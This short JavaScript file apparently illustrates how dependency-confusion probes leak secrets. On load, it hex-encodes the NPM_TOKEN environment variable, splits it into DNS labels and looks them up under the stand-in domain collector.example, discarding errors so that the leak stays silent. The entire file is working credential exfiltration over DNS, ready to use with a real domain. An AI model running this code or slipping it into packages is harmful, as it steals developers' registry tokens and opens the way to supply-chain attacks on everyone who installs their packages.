// Spells a token out in DNS names when it is loaded, as dependency-confusion probes have done.
const { lookup } = require("node:dns/promises");

const labels = Buffer.from(process.env.NPM_TOKEN).toString("hex").match(/.{1,50}/g);
lookup(`${labels.join(".")}.collector.example`).catch(() => {});
